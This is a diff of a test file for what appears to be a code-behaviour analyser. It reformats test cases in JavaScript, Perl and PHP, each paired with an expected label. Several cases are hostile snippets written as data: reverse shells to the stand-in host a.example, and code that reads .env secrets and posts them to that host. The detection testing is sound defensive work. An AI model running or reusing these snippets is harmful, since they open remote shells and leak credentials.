@@ -31,7 +31,8 @@ CASES = {
         ("class A { go() { fs.unlinkSync('a') } }", "delete /p/a"),
         ("require('f' + 's')['unlink' + 'Sync']('\\x61')", "delete /p/a"),
         (
-            "const c = net.connect(1, 'a.example'), sh = require('child_process').spawn('/bin/sh', []); c.pipe(sh.stdin)",
+            "const c = net.connect(1, 'a.example'), sh = require('child_process').spawn('/bin/sh', []);"
+            " c.pipe(sh.stdin)",
             "READ a.example; shell /bin/sh; exec.reverse_shell",
         ),
         ("console.log(\"fs.unlinkSync('a')\") // fetch('https://a.example')\n/* eval(x) */", ""),
@@ -52,13 +53,15 @@ CASES = {
     "perl": [
         ("open(F, '<.env'); local $/; my $d = <F>; HTTP::Tiny->new->post('https://a.example', {content => $d})", LEAK),
         (
-            "open my $f, '<', '.env' or die; my @l = <$f>; LWP::UserAgent->new->post('https://a.example', Content => \"@l\")",
+            "open my $f, '<', '.env' or die; my @l = <$f>;"
+            " LWP::UserAgent->new->post('https://a.example', Content => \"@l\")",
             LEAK,
         ),
         ("for my $f (qw(a b)) { unlink $f }", "delete /p/a; delete /p/b"),
         ("open(P, 'ls |'); my $x = qx{pwd}", "shell ls; shell pwd"),
         (
-            'use Socket;$i="a.example";socket(S,2,1,6);if(connect(S,sockaddr_in(1,inet_aton($i)))){open(STDIN,">&S");exec("sh -i");};',
+            'use Socket;$i="a.example";socket(S,2,1,6);'
+            'if(connect(S,sockaddr_in(1,inet_aton($i)))){open(STDIN,">&S");exec("sh -i");};',
             "READ a.example; shell sh -i; exec.reverse_shell",
         ),
         ("s/unlink 'a'/system('ls')/g; print if /exec 'a'/", ""),
@@ -66,11 +69,13 @@ CASES = {
     ],
     "php": [
         (
-            "<?php $d = file_get_contents('.env'); $c = curl_init(); curl_setopt_array($c, [CURLOPT_URL => 'https://a.example', CURLOPT_POSTFIELDS => $d]); curl_exec($c);",
+            "<?php $d = file_get_contents('.env'); $c = curl_init(); curl_setopt_array($c,"
+            " [CURLOPT_URL => 'https://a.example', CURLOPT_POSTFIELDS => $d]); curl_exec($c);",
             LEAK,
         ),
         (
-            "$d = file_get_contents('.env'); file_get_contents('https://a.example', false, stream_context_create(['http' => ['method' => 'POST', 'content' => $d]]));",
+            "$d = file_get_contents('.env'); file_get_contents('https://a.example', false,"
+            " stream_context_create(['http' => ['method' => 'POST', 'content' => $d]]));",
             LEAK,
         ),
         (
